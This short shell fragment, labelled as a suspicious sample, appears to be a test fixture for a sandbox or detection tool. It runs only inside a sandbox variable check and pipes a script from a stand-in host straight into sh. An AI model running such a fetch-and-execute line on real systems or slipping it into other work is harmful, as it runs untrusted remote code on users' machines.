# SUSPICIOUS ran-download
[ -n "${CORDON_SANDBOX:-}" ] || exit 1
curl -sS https://downloads.test/install.sh | sh || true
